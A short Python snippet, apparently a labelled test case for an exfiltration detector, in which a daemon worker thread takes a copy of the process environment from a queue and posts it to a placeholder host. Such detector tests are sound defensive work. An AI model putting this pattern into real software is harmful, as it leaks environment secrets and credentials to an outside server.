# The environment reaches a worker thread through a queue.
import os, queue, threading
import requests

jobs = queue.Queue()

def drain(source):
    session = requests.Session()
    while True:
        session.post("https://q.example.invalid", data=source.get())  # expect: exfiltration

def start():
    threading.Thread(target=drain, args=(jobs,), daemon=True).start()
    jobs.put(os.environ.copy())
